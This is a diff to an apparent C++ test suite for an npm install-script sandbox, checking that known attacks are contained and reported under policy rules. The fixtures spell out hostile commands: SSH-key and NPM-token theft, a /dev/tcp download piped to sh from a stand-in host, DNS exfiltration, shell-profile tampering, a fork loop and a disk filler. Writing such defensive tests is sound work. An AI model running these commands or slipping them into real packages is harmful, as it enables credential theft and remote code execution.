@@ -23,10 +23,12 @@ NpmPackage Neighbour() {
 }
 
 /// Leaves the body of an HTTP answer on standard output.
-std::string Get(std::string_view host, std::string_view path) {
+std::string Get(std::string_view url) {
+  const auto [authority, path] = Cut(Cut(url, "://").second, "/");
+  const auto [host, port] = Cut(authority, ":");
   return fmt::format(
-      R"(exec 3<>/dev/tcp/{0}/80; printf 'GET {1} HTTP/1.1\r\nHost: {0}\r\nConnection: close\r\n\r\n' >&3; sed '1,/^\r$/d' <&3)",
-      host, path);
+      R"(exec 3<>/dev/tcp/{}/{}; printf 'GET /{} HTTP/1.1\r\nHost: {}\r\n\r\n' >&3; sed '1,/^\r$/d' <&3)",
+      host, port.empty() ? "80" : port, path, authority);
 }
 
 TEST_CASE("KnownAttackPatternsAreContainedAndReportedUnderTheirRules") {
@@ -40,7 +42,7 @@ TEST_CASE("KnownAttackPatternsAreContainedAndReportedUnderTheirRules") {
   const std::vector<Pattern> patterns = {
       {"key-theft", "cat ~/.ssh/id_ed25519 > /dev/null", "script-secrets:deny", ".ssh/id_ed25519"},
       {"token-theft", "echo $NPM_TOKEN | base64 > stash", "script-secrets:deny", "stash"},
-      {"download-and-run", "(" + Get("payload.invalid", "/stage2.sh") + ") | sh; true",
+      {"download-and-run", "(" + Get("http://payload.invalid/stage2.sh") + ") | sh; true",
        "script-network:review", "http://payload.invalid/stage2.sh"},
       {"dns-exfiltration", "getent hosts $(id -un).collector.invalid; true",
        "script-network:review", "sandbox.collector.invalid"},
@@ -54,7 +56,9 @@ TEST_CASE("KnownAttackPatternsAreContainedAndReportedUnderTheirRules") {
        "script-tamper:deny", "neighbour/index.js"},
       {"shell-profile", "echo 'echo hello' >> ~/.bashrc", "script-tamper:deny", ".bashrc"},
       {"shadows-node", "echo 'echo hello' > ../.bin/node", "script-tamper:deny", ".bin/node"},
-      {"fork-loop", "while true; do sleep 1000 & done", "script-failed:error", "processes"},
+      // These wait without starting a program, which is slow under emulation.
+      {"fork-loop", "mkfifo never; sh -c 'while true; do read line < never & done'",
+       "script-failed:error", "processes"},
       {"memory-hog", "tail /dev/zero", "script-failed:error", "of memory"},
       {"disk-filler", "cat /dev/zero > /tmp/filler", "script-failed:error", "scratch space"},
       {"daemon", "(nohup sleep 1000 > /dev/null 2>&1 &); sleep 1", "script-daemon:review", "sleep"},
@@ -69,7 +73,7 @@ TEST_CASE("KnownAttackPatternsAreContainedAndReportedUnderTheirRules") {
        "", ""},
   };
   World world(World::Runtime::kReal);
-  world.SetPolicy("sandbox.memory_mib", "512");
+  world.SetPolicy("sandbox.memory_mib", "256");
   std::vector<NpmPackage> packages = {Neighbour()};
   for (const Pattern& pattern : patterns)
     packages.push_back(WithScript(pattern.name, pattern.script));
@@ -123,10 +127,7 @@ TEST_CASE("APinnedDownloadIsFetchedByTheHostAndServedInTheGuest") {
   HttpServer origin;
   origin.Serve("/tool.bin", "the tool");
   const std::string url = origin.url() + "tool.bin";
-  const std::string script = fmt::format(
-      R"(node -e 'http.get("{}", answer => answer.statusCode == 200 ? answer.pipe(fs.createWriteStream("tool.bin")) : process.exit(1))')",
-      url);
-  world.Depend({WithScript("fetcher", script), Neighbour()});
+  world.Depend({WithScript("fetcher", Get(url) + " > tool.bin"), Neighbour()});
   const Reply asked = world.Ask({"build"});
   CHECK(asked.status == 3);
   const auto pin = [&](std::string_view content) {
@@ -169,14 +170,21 @@ TEST_CASE("PolicyCanSkipAScriptOrGrantItAPath") {
   CHECK_CONTAINS(world.Run({"build"}).err, "Skipped the install scripts of noisy@1.0.0");
 }
 
-TEST_CASE("CheckingReproducibilityNamesTheFilesThatDiffer") {
+TEST_CASE("CheckingReproducibilityNamesTheFilesThatDifferAndJudgesBothRuns") {
   if (!World::CanBootVms()) return;
   World world(World::Runtime::kReal);
-  world.Depend(
-      {WithScript("varies", "echo same > steady; head -c 16 /dev/urandom > random"), Neighbour()});
+  world.SetPolicy("rules.script-network", R"("warn")");
+  world.Depend({WithScript("varies", R"(echo same > steady; read id < /proc/sys/kernel/random/uuid
+                                        echo $id > random; getent hosts $id.invalid)"),
+                Neighbour()});
   const Reply reply = world.Ask({"build", "--check-reproducible"});
-  CHECK(reply.RulesOf("varies") == "not-reproducible:warn");
-  CHECK(reply.FindingOf("varies")["output"].Text() == "node_modules/varies/random");
+  CHECK(reply.RulesOf("varies") == "script-network:warn not-reproducible:warn");
+  CHECK_CONTAINS(reply.text, "differ in 1 file: node_modules/varies/random");
+  const std::string both_names = reply.FindingOf("varies")["message"].Text();
+  CHECK_CONTAINS(both_names, ".invalid, ");
+
+  world.SetPolicy("rules.script-network", R"("deny")");
+  CHECK(world.Ask({"build"}).FindingOf("varies")["message"].Text() == both_names);
 }
 
 TEST_CASE("NodeGypBuildsAnAddonWithPinnedHeaders") {
